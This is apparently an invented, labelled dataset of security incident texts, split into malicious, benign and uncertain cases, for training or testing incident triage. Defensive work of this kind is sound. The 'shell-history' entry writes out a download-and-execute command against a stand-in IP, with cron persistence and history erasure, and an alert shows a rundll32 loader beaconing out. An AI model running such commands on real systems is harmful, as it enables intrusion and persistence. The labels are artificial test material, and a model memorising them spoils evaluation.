# Invented, model-labelled incident texts: help-desk tickets, product alerts, chat and pasted logs.
MALICIOUS:
  fake-captcha: 'User was told by a web page to press Win+R and paste something to prove she is human. She did. A few minutes later her saved browser passwords were zipped up and posted to a server in Moldova.'
  payroll-diverted: "HR noticed that three employees' direct deposit details were changed on Friday night. None of them made the change. All three sessions came from the same hosting provider."
  esxi-down: 'all VMs on both esxi hosts are down, vmdk files have a new extension and theres a HOW_TO_RESTORE.txt in each datastore. veeam repo is empty too'
  word-child: "Severity: High\nHost: LT-0934\nParent: WINWORD.EXE\nProcess: rundll32.exe C:\\Users\\Public\\a.dat,DllRegisterServer\nNetwork: 203.0.113.88:443 every 60s\nAction: none (audit mode)"
  redis-key: "Our Redis was reachable from the internet without a password. Somebody used it to write their own key into root's authorized_keys, logged in, and is now using the box to scan other networks."
  leaver: 'The day before he left for a competitor, the engineer copied 11,000 design files to a personal Dropbox, then wiped his browser history and ran a disk cleaner. He had no permission to take any of it.'
  consent-grant: "Entra audit: user granted consent to an app called 'PDF Viewer Pro' (unverified publisher) with Mail.ReadWrite and offline_access. The app has since read 4,000 messages and sent the same lure to all her contacts."
  npm-package: 'The postinstall script of a dependency we pulled yesterday reads ~/.aws/credentials and .npmrc and uploads them to a webhook. It ran on 14 build agents.'
  patch-plus: 'Patching on SRV-12 was approved under CHG0044120. But in the same window an account nobody recognises was added to Domain Admins, and ntds.dit was copied off the server. Neither is part of the change.'
  firewall-admin: 'Found two local admin accounts on the FortiGate that none of us created. Config was downloaded from a foreign IP last week and logging to the SIEM has been switched off.'
  quick-assist: "Hi, I got flooded with spam and then someone from 'IT' rang on Teams and I let him on my laptop with Quick Assist. He installed something. I've now learned that he doesn't work here."
  shell-history: "www-data@shop:/tmp$ wget http://198.51.100.4/x -O .k; chmod +x .k; ./.k &\nwww-data@shop:/tmp$ (crontab -l; echo '* * * * * /tmp/.k') | crontab -\nwww-data@shop:/tmp$ unset HISTFILE"
  homepage: 'Our home page has been replaced with a political message and a skull. We can no longer log in to the CMS.'
  late-block: "The EDR quarantined the stealer at 14:10, but it had been running since 09:00 and the user's session cookies were already replayed from Nigeria."
BENIGN:
  stale-phone: "Account jlee kept locking out every 15 minutes. Traced it to the mail app on her old iPad, which still had last month's password. Updated it and the lockouts stopped."
  dev-binary: "Defender flagged build\\out\\tool.exe as Trojan:Win32/Wacatac.B!ml. It is our own Go program, compiled five minutes earlier from our repository. Microsoft reviewed the sample and removed the detection."
  holiday: 'Impossible travel alert for m.rossi, Milan then Frankfurt. The Frankfurt address is our own Zscaler egress. Same laptop, same session, MFA satisfied. Closing.'
  backup-traffic: 'The 800 GB outbound spike on Sunday is the monthly full backup going to our Wasabi bucket. Job history shows the same size and time every month.'
  qualys: 'IDS: 4,112 signatures including SQL injection and Log4j from 10.20.0.15. That address is our Qualys appliance and this is its weekly slot.'
  monitor: "My second monitor flickers when the laptop is docked. Swapped the cable and it's fine now, thanks."
  newsletter: 'User reported a mail as phishing. It really is from our benefits provider: SPF, DKIM and DMARC pass and HR confirms that they commissioned it.'
  intune-script: 'Encoded PowerShell on 300 laptops at once. Parent is the Intune management extension; decoded it and it is the printer mapping script Priya deployed this morning.'
  purple: 'FYI the Kerberoasting and LSASS alerts from WS-77 between 2 and 3pm were us, part of the purple team session that the CISO signed off. Hosts and times match the plan.'
  cert-expired: 'Customers saw a browser warning because the TLS certificate expired at midnight. Renewed it and added a reminder. No security impact.'
  joiner: '4720 and 4732 on DC02: account t.nguyen created by the service desk and put in the Finance group. She starts Monday, see HR request 8841.'
  hunt-empty: 'Following the CISA advisory on actors who deploy web shells and steal credentials from Ivanti gateways, we checked our estate. We do not run that product and none of the indicators appear in 90 days of logs.'
  sshd-normal: "Mar  3 09:01:12 app1 sshd[811]: Accepted publickey for deploy from 10.0.4.7 port 50122\nMar  3 09:01:15 app1 sudo: deploy : COMMAND=/bin/systemctl restart app\nThis is the release pipeline, run 2291, as on every merge."
  cpu-indexer: 'Thought we had a miner on BUILD-3 as the CPU was pinned. Turned out to be a runaway unit test stuck in a loop. Killed it, load is normal.'
UNCERTAIN:
  maybe-vendor: 'AnyDesk appeared on the reception PC. The receptionist thinks the printer company may have put it there. I have left them a voicemail.'
  half-explained: 'The backup job explains the shadow copy activity on FS01. It does not explain the new local account.'
  lone-login: "Sign-in for a.khan from Brazil at 02:11, success. He is on leave and I can't reach him."
  advisory: 'Vendor bulletin: attackers are exploiting CVE-2025-1234 to drop web shells, dump credentials and deploy ransomware. Customers should patch at once.'
  tabletop-question: 'What would we do if someone stole an admin token and wiped the backups?'
  scan-and-tunnel: 'The Nessus scan ran as scheduled on Tuesday. Separately, the same server has been sending data to an address in Iran every night.'
